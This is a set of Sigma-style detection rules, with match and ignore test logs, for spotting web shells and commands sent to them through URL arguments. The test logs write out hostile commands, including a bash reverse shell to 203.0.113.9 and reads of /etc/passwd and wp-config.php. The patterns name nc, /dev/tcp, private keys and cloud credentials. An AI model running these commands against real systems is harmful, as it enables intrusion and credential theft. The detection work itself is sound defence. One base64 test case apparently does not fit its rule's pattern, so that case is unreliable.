title: Web shell in an upload folder was given a command
id: 57f5dc1d-6cc6-463f-b0cc-43d8d5fd1e7e
description: A script in a folder that is meant for data was asked to run a program, and answered.
author: Lymer
tags: [attack.persistence, attack.t1505.003]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  data_folder:
    cs-uri-stem|contains:
      - '/uploads/'
      - '/upload/'
      - '/uploaded/'
      - '/userfiles/'
      - '/attachments/'
      - '/sites/default/files/'
      - '/images/'
      - '/img/'
      - '/tmp/'
  command:
    url.decoded|re|i: '=[\["'' ]*(cmd(\.exe)?\W+c\W+|(ba)?sh\W+c\W+|(/usr)?/s?bin/)?(id|whoami|uname|hostname|pwd|ls|dir|cat|ps|net|netstat|ipconfig|ifconfig|systeminfo|tasklist|wget|curl|powershell|python3?|bash|nc)($|[ "'';|])'
  condition: script and data_folder and command
falsepositives:
  - A site that answers 200 to every path.
level: high
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /uploads/a.php?x=whoami HTTP/1.1" 200 512'
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /img/a.jsp?x=bHMgLWxhIC9zcnY%3D HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /uploads/a.php?x=whoami HTTP/1.1" 404 512'
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /img/thumb.php?src=cat.jpg HTTP/1.1" 200 512'
---
title: Script in an upload folder was run
id: a91eebff-3fcb-417c-81a0-b6ee97eb05ce
description: Folders that take uploads should hold nothing that the server runs.
author: Lymer
tags: [attack.persistence, attack.t1505.003]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  folder:
    cs-uri-stem|contains: ['/uploads/', '/uploaded/', '/userfiles/', '/sites/default/files/']
  orders:
    - cs-method: 'POST'
    - cs-uri|contains: '='
  handler:
    cs-uri-stem|endswith: ['/index.php', '/upload.php']
  condition: script and folder and orders and not handler
falsepositives:
  - An application that keeps its own scripts there.
level: medium
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "POST /wp-content/uploads/2026/03/a.php HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /wp-content/uploads/2026/03/a.png HTTP/1.1" 200 512'
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /uploads/index.php?page=2 HTTP/1.1" 200 512'
---
title: Script disguised as a picture was run
id: fc79196f-bd40-4fd0-b210-da8b047ffefe
description: A second extension gets a script past a check on what may be uploaded.
author: Lymer
tags: [attack.persistence, attack.t1505.003]
logsource: {category: webserver}
detection:
  selection:
    cs-uri-stem|endswith:
      - '.jpg.php'
      - '.jpeg.php'
      - '.png.php'
      - '.gif.php'
      - '.jpg.aspx'
      - '.png.aspx'
      - '.jpg.jsp'
      - '.asp;.jpg'
    sc-status: 200
  condition: selection
falsepositives:
  - A site that answers 200 to every path.
level: medium
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /avatars/me.jpg.php HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /avatars/me.jpg HTTP/1.1" 200 512'
---
title: Page that Exchange does not ship answered in its open folders
id: f7f59986-717f-482b-a205-bf656b732ffd
description: Anyone may ask for pages in these folders, which is why web shells are put there.
author: Lymer
tags: [attack.persistence, attack.t1505.003]
logsource: {category: webserver}
detection:
  selection:
    cs-uri-stem|startswith: ['/aspnet_client/', '/owa/auth/', '/ecp/auth/']
    c-uri-extension: ['aspx', 'ashx']
    cs-method: 'POST'
    sc-status: 200
  shipped:
    cs-uri-stem:
      - '/owa/auth/logon.aspx'
      - '/owa/auth/logoff.aspx'
      - '/owa/auth/errorFE.aspx'
      - '/owa/auth/expiredpassword.aspx'
      - '/owa/auth/signout.aspx'
      - '/owa/auth/frowny.aspx'
      - '/owa/auth/OutlookCN.aspx'
      - '/owa/auth/RedirSuiteServiceProxy.aspx'
      - '/ecp/auth/TimeoutLogout.aspx'
  condition: selection and not shipped
level: high
cases:
  match:
    - log: |
        #Fields: date time cs-method cs-uri-stem c-ip sc-status
        2026-03-02 09:14:07 POST /aspnet_client/help.aspx 203.0.113.9 200
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "POST /owa/auth/logon.aspx HTTP/1.1" 200 512'
---
title: Web shell's own client was answered
id: 6fd01f6c-cb7a-42cf-a527-1ae650027199
description: The user agent is that of a program whose only use is to drive web shells.
author: Lymer
tags: [attack.persistence, attack.t1505.003]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  client:
    cs-user-agent|startswith: ['antSword/', 'weevely']
  condition: script and client
falsepositives:
  - A site that answers 200 to every path.
level: high
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "POST /a.php HTTP/1.1" 200 512 "-" "antSword/v2.1"'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "POST /a.php HTTP/1.1" 404 512 "-" "antSword/v2.1"'
---
title: Tunnel opened through a web page
id: e1092f73-521d-495b-b591-1ef332072ea5
description: The arguments are those by which a planted page relays connections into the network.
author: Lymer
tags: [attack.command-and-control, attack.t1572]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  relay:
    url.decoded|contains|all: ['cmd=connect', 'target=', 'port=']
  condition: script and relay
falsepositives:
  - A site that answers 200 to every path.
level: high
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "POST /t.aspx?cmd=connect&target=10.1.0.9&port=3389 HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /t.aspx?cmd=connect&user=7 HTTP/1.1" 200 512'
---
title: Web page asked who it runs as
id: 4894bac0-7683-4776-9e2f-86d85e288d37
description: An argument of a script is a command that names the user.
author: Lymer
tags: [attack.discovery, attack.t1033]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  words:
    url.decoded|contains: ['whoami', '=id', '"id"']
  command:
    url.decoded|re|i: '=[\["'' ]*(cmd\W+c\W+)?whoami\b|(\b(cmd|exec|command)|/uploads?/.*)=[\["]*id["\]]*$'
  front_page:
    cs-uri-stem|endswith: ['/', '/index.php', '/index.html', '/default.aspx']
  search:
    url.decoded|re: '[?&](q|s|query|search|title)='
  condition: script and words and command and not (front_page or search)
falsepositives:
  - A site that answers 200 to every path.
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /lib/a.php?x=whoami HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /list.php?sort=id HTTP/1.1" 200 512'
---
title: Web page asked about its machine
id: f40c3485-ed1b-42bc-a8db-9106cf8ede83
description: An argument of a script is a command that describes the system.
author: Lymer
tags: [attack.discovery, attack.t1082]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  words:
    url.decoded|contains: ['uname', 'systeminfo', 'lsb_release', '/proc/cpuinfo', '/etc/os-release']
  command:
    url.decoded|re|i: '=[\["'' ]*(cmd\W+c\W+)?(uname\W+-|systeminfo$|lsb_release|cat\W+(proc/cpuinfo|etc/os-release))'
  front_page:
    cs-uri-stem|endswith: ['/', '/index.php', '/index.html', '/default.aspx']
  search:
    url.decoded|re: '[?&](q|s|query|search|title)='
  condition: script and words and command and not (front_page or search)
falsepositives:
  - A site that answers 200 to every path.
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /lib/a.php?x=uname+-a HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /user.php?field=uname HTTP/1.1" 200 512'
---
title: Web page asked about its connections
id: 4bc7f925-97c1-4c75-95ef-a29accdacb9d
description: An argument of a script is a command that lists the machine's connections.
author: Lymer
tags: [attack.discovery, attack.t1049]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  words:
    url.decoded|contains: ['netstat', '=ss -']
  command:
    url.decoded|re|i: '=[\["'' ]*(cmd\W+c\W+)?(netstat\W+-|ss -)'
  front_page:
    cs-uri-stem|endswith: ['/', '/index.php', '/index.html', '/default.aspx']
  search:
    url.decoded|re: '[?&](q|s|query|search|title)='
  condition: script and words and command and not (front_page or search)
falsepositives:
  - A site that answers 200 to every path.
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /lib/a.php?x=netstat+-ant HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /wiki/search.php?q=netstat+-ant HTTP/1.1" 200 512'
---
title: Web page asked for its machine's accounts
id: baae8bc7-8dc2-48ac-a891-509693ec2226
description: An argument of a script is a command that lists local accounts.
author: Lymer
tags: [attack.discovery, attack.t1087.001]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  words:
    url.decoded|contains: ['/etc/passwd', '/etc/group', 'net user', 'net localgroup']
  command:
    url.decoded|re|i: '=[\["'' ]*(cmd\W+c\W+)?((cat|getent)\W+etc/(passwd|group)|net (user|localgroup))'
  front_page:
    cs-uri-stem|endswith: ['/', '/index.php', '/index.html', '/default.aspx']
  search:
    url.decoded|re: '[?&](q|s|query|search|title)='
  condition: script and words and command and not (front_page or search)
falsepositives:
  - A site that answers 200 to every path.
level: low
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /lib/a.php?x=cat+/etc/passwd HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /help.php?topic=internet+users HTTP/1.1" 200 512'
---
title: Web page asked to print a file of passwords
id: 4222c719-e923-4b15-8b4e-dee3e9b868a8
description: An argument of a script is a command that reads an application's settings or a private key.
author: Lymer
tags: [attack.credential-access, attack.t1552.001]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  words:
    url.decoded|contains: ['config', '.env', 'id_rsa', '/etc/shadow', 'credentials']
  command:
    url.decoded|re|i: '=[\["'' ]*(cmd\W+c\W+)?(cat|type|more|head)[ "'',]+\S*(config(uration)?(\.inc)?\.php|web\.config|\.env|id_rsa|/etc/shadow|\.aws/credentials)'
  front_page:
    cs-uri-stem|endswith: ['/', '/index.php', '/index.html', '/default.aspx']
  search:
    url.decoded|re: '[?&](q|s|query|search|title)='
  condition: script and words and command and not (front_page or search)
falsepositives:
  - A site that answers 200 to every path.
level: medium
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /lib/a.php?x=cat+../wp-config.php HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /admin.php?type=config HTTP/1.1" 200 512'
---
title: Web page asked to run a database client
id: d5eb9b81-0e9a-4bdc-9f02-70dcfed09507
description: An argument of a script is a command that queries or dumps a database with a password of its own.
author: Lymer
tags: [attack.collection, attack.t1213.006]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  words:
    url.decoded|contains: ['mysql', 'psql', 'pg_dump', 'sqlcmd', 'mongodump']
  command:
    url.decoded|re|i: '=[\["'' ]*(cmd\W+c\W+)?(mysql(dump)?|psql|pg_dump|sqlcmd|mongodump)[ "'',]+-'
  front_page:
    cs-uri-stem|endswith: ['/', '/index.php', '/index.html', '/default.aspx']
  search:
    url.decoded|re: '[?&](q|s|query|search|title)='
  condition: script and words and command and not (front_page or search)
falsepositives:
  - A site that answers 200 to every path.
level: medium
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /lib/a.php?x=mysqldump+-u+shop+orders HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /setup.php?driver=mysql HTTP/1.1" 200 512'
---
title: Web page asked to open a reverse shell
id: c154f371-1a6d-45bf-8945-b11f1a3ace43
description: An argument of a script is a command that connects a shell to another machine.
author: Lymer
tags: [attack.execution, attack.t1059.004]
logsource: {category: webserver}
detection:
  script:
    c-uri-extension: ['php', 'phtml', 'phar', 'asp', 'aspx', 'ashx', 'jsp', 'jspx', 'cfm']
    sc-status: 200
  words:
    url.decoded|contains: ['/dev/tcp/', 'nc ', 'ncat ', 'pty.spawn', 'fsockopen(']
  command:
    url.decoded|re|i: '/dev/tcp/\S+/\d|\bnc(at)? .*-e /bin/|pty\.spawn\(|fsockopen\('
  front_page:
    cs-uri-stem|endswith: ['/', '/index.php', '/index.html', '/default.aspx']
  search:
    url.decoded|re: '[?&](q|s|query|search|title)='
  condition: script and words and command and not (front_page or search)
falsepositives:
  - A site that answers 200 to every path.
level: medium
cases:
  match:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /lib/a.php?x=bash+-i+>/dev/tcp/203.0.113.9/443 HTTP/1.1" 200 512'
  ignore:
    - log: '203.0.113.9 - - [02/Mar/2026:09:14:07 +0000] "GET /faq.php?topic=sync+-e HTTP/1.1" 200 512'
